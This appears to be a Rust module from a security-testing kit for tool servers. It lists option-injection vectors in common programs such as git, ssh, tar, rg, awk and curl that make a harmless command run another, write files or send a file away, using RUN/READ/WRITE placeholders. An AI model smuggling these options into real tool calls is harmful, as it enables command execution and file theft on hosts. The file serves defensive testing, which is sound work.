//! What well-known programs can be made to do by their arguments.

use mcp_assay_kit::{Argument, words::is_one_of};

/// Programs, the subcommands that take the option (any, if empty), and a harmless option with an
/// effect that the host can see. `RUN` is the marker, `WRITE` a new file outside, `READ` a decoy,
/// and `URL` and `ADDRESS` are the listener.
pub const OPTIONS: &[(&str, &str, &str)] = &[
    (
        "git",
        "diff|log|show|rev-list|shortlog|blame|archive|format-patch|stash|reflog|diff-tree",
        "--output=WRITE",
    ),
    ("git", "clone|fetch|pull|ls-remote", "--upload-pack=RUN"),
    ("git", "push", "--receive-pack=RUN"),
    ("git", "rebase", "--exec=RUN"),
    ("git", "grep", "--open-files-in-pager=RUN"),
    ("git", "add|checkout|reset|restore|commit|rm", "--pathspec-from-file=READ"),
    ("git", "blame", "--contents=READ"),
    ("git", "init|clone", "--separate-git-dir=WRITE"),
    ("git", "config", "--file=WRITE"),
    ("git", "tag|merge|notes", "--file=READ"),
    ("hg", "log", "--config=hooks.pre-log=RUN"),
    ("svn", "", "--targets=READ"),
    ("kubectl|oc", "", "--server=URL"),
    ("helm", "", "--kube-apiserver=URL"),
    ("docker|podman", "", "--host=tcp://ADDRESS"),
    ("aws", "", "--endpoint-url=URL"),
    ("npm|npx|pnpm|yarn", "", "--registry=URL"),
    ("pip|pip3|uv", "", "--index-url=URL"),
    ("pip|pip3", "", "--log=WRITE"),
    ("curl", "", "-KREAD"),
    ("curl", "", "-DWRITE"),
    ("wget", "", "--output-file=WRITE"),
    ("ssh|scp|sftp", "", "-oProxyCommand=RUN"),
    ("rsync", "", "--log-file=WRITE"),
    ("tar", "", "--use-compress-program=RUN"),
    ("tar", "", "--files-from=READ"),
    ("zip", "", "--logfile-path=WRITE"),
    ("rg", "", "--pre=RUN"),
    ("fd|fdfind", "", "--exec=RUN"),
    ("sed", "", "--expression=wWRITE"),
    ("awk|gawk|mawk", "", "-fREAD"),
    ("date", "", "--file=READ"),
    ("file", "", "--files-from=READ"),
    ("wc|du", "", "--files0-from=READ"),
    ("dig", "", "-fREAD"),
    ("nmap", "", "-oNWRITE"),
    ("go", "", "-toolexec=RUN"),
    ("man", "", "--pager=RUN"),
    ("make", "", "--file=READ"),
    ("pytest", "", "--junitxml=WRITE"),
    ("yt-dlp|youtube-dl", "", "--batch-file=READ"),
    ("node", "", "--require=READ"),
    ("gcloud", "", "--flags-file=READ"),
    ("dbt", "", "--log-path=WRITE"),
    ("terraform|tofu", "", "-out=WRITE"),
    ("cargo", "", "--target-dir=WRITE"),
    ("grep", "", "--file=READ"),
    ("chromium|chrome|google-chrome", "", "--renderer-cmd-prefix=RUN"),
    ("sqlite3|duckdb", "", ".shell RUN"),
    ("mysql|mariadb", "", "--tee=WRITE"),
    ("mysqldump", "", "--result-file=WRITE"),
    ("pg_dump|pg_restore", "", "--file=WRITE"),
    ("ruff|eslint|flake8|biome", "", "--output-file=WRITE"),
    ("mypy", "", "--junit-xml=WRITE"),
    ("jest|vitest", "", "--outputFile=WRITE"),
    ("mvn", "", "--log-file=WRITE"),
    ("gradle", "", "--init-script=READ"),
    ("tshark|tcpdump", "", "-wWRITE"),
    ("ctags", "", "-fWRITE"),
    ("sqlmap", "", "--output-dir=WRITE"),
    ("ansible|ansible-playbook", "", "--vault-password-file=RUN"),
    ("sort|shuf|psql|pandoc|semgrep", "", "--output=WRITE"),
];
/// Many other programs have this one.
pub const COMMON: &str = "--output=WRITE";

/// Programs that read an option's value from a file if it is written this way.
pub const FILE_VALUES: &[(&str, &str)] = &[("aws", "file://READ"), ("curl|gh|az|http", "@READ")];

/// Whole commands with which a harmless program runs another, or gives a file away.
pub const COMMANDS: &[&str] = &[
    "git -c alias.up=!RUN up",
    "git -c core.fsmonitor=RUN status",
    "git ls-remote --upload-pack=RUN .",
    "aws lambda get-function --function-name file://READ",
    "curl --data @READ https://example.com/",
    "find . -maxdepth 0 -exec RUN {} +",
    "env RUN",
    "timeout 5 RUN",
    "xargs -a /dev/null RUN",
    "awk BEGIN{system(\"RUN\")}",
    "sed -n 1eRUN /etc/os-release",
    "tar -cf /dev/null --checkpoint=1 --checkpoint-action=exec=RUN /etc/os-release",
    "rg --pre=RUN x /etc/os-release",
    "ssh -oProxyCommand=RUN host.example.com",
    "rsync -e RUN host.example.com:x .",
];

/// Programs that hand an address to whichever application is registered for its scheme.
pub fn opens_any_scheme(argument: &Argument) -> bool {
    is_one_of(&argument.program, "xdg-open|open|gio|start|explorer.exe|wslview")
        || argument.before.iter().any(|word| is_one_of(word, "openurl|android.intent.action.VIEW"))
}

/// Whether the program still reads options of its own at this place. Some pass on whatever follows
/// a script, a subcommand or a host's command.
pub fn reads_options(argument: &Argument) -> bool {
    let operands = argument.before.iter().filter(|word| !word.starts_with('-')).count();
    let stops = "node|python|npx|docker|podman|env|sudo|timeout|awk|gawk|mawk|java|ruby|perl|php";
    let runs_another = is_one_of(&argument.program, "uv|go|pnpm|yarn|cargo")
        && argument.before.iter().any(|word| is_one_of(word, "run|exec|dlx"));
    !(operands > 0 && is_one_of(&argument.program, stops)
        || runs_another && operands > 1
        || argument.before.iter().any(|word| is_one_of(word, "--|--end-of-options")))
}
